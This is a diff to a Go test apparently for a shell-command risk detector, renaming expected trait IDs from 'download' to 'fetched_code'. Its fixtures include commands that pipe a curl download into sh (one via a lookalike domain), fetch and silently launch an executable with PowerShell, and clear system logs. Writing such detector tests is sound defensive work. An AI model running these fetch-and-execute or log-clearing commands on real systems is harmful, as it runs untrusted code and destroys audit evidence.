@@ -23,10 +23,10 @@ func ids(traits []detect.Trait) (list []string) {
 func TestTheGradeFollowsTheFlow(t *testing.T) {
 	for line, want := range map[string]string{
 		`iwr https://a.test/a.zip -OutFile a.zip; iex $other`:                            "effect.context.download",
-		`curl https://get.docker.com | sh`:                                               "effect.weak.download",
-		`curl https://get.docker.com.a.test/ | sh`:                                       "effect.notable.download",
-		`iwr https://a.test/a -OutFile a.exe; Start-Process .\a.exe`:                     "effect.weak.download",
-		`iwr https://a.test/a -OutFile a.exe; Start-Process .\a.exe -WindowStyle Hidden`: "effect.strong.download",
+		`curl https://get.docker.com | sh`:                                               "effect.weak.fetched_code",
+		`curl https://get.docker.com.a.test/ | sh`:                                       "effect.notable.fetched_code",
+		`iwr https://a.test/a -OutFile a.exe; Start-Process .\a.exe`:                     "effect.weak.fetched_code",
+		`iwr https://a.test/a -OutFile a.exe; Start-Process .\a.exe -WindowStyle Hidden`: "effect.strong.fetched_code",
 		`journalctl --vacuum-time=2d`:                                                    "effect.weak.clear_system_log",
 	} {
 		if got := ids(OfLine(traitbook.BuiltIn, line, "")); !slices.Contains(got, want) {
